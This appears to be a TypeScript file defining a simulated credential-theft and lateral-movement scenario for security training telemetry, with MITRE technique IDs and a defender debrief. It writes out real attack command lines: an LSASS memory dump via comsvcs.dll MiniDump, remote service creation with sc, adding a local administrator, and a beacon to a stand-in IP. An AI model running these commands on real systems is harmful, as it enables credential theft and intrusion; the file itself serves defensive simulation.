import {
  connects,
  EXPLORER,
  opens,
  system32,
  USER_FOLDER,
  writes,
} from '../../telemetry/sample/programs';
import type { Scenario } from './scenario';

const through = { on: 0, path: `${USER_FOLDER}\\downloads\\netscan-setup.exe` };
const service = { on: 1, path: 'c:\\windows\\temp\\healthsvc.exe' };
const beacon = connects('198.51.100.47', 443, 'updates.netscan.example');
const DUMP = 'c:\\windows\\temp\\debug.dmp';

export const lateralMovement: Scenario = {
  id: 'credential-theft',
  title: 'Credential theft and lateral movement',
  summary: 'An administrator downloads a handy tool, and their passwords open more than one door.',
  cast: [['administrator', 'developer', 'office'], ['server']],
  steps: [
    {
      title: 'A tool with a back door is run',
      technique: 'T1204.002',
      on: 0,
      parent: EXPLORER,
      run: { path: through.path, keepsRunning: true, activity: [beacon] },
    },
    {
      title: 'Passwords are read from memory',
      technique: 'T1003.001',
      on: 0,
      through,
      run: {
        path: system32('rundll32'),
        args: `c:\\windows\\system32\\comsvcs.dll, MiniDump 684 ${DUMP} full`,
        leavesFiles: true,
        activity: [opens(system32('lsass')), writes(DUMP)],
      },
    },
    {
      title: 'They are used to create a service on a server',
      technique: 'T1021.002',
      on: 0,
      through,
      run: {
        path: system32('sc'),
        args: `\\\\{peer} create healthsvc binpath= "cmd /c ${service.path}"`,
        activity: [connects('{peer_address}', 445)],
      },
    },
    {
      title: 'The service calls home',
      technique: 'T1569.002',
      on: 1,
      through,
      parent: system32('services'),
      run: { path: service.path, asSystem: true, keepsRunning: true, activity: [beacon] },
    },
    {
      title: 'An account is made for next time',
      technique: 'T1136.001',
      on: 1,
      through: service,
      run: {
        path: system32('net'),
        args: 'localgroup administrators svc_health /add',
        asSystem: true,
      },
    },
  ],
  debrief: [
    'An unsigned download that goes online is weak evidence alone. The dump of LSASS under it is not.',
    'After the second step, every password used on that device has to be changed, whatever else is done.',
    'Once the service runs, quarantining the first device is not enough. Search for its address, 198.51.100.47, to find the second.',
  ],
};
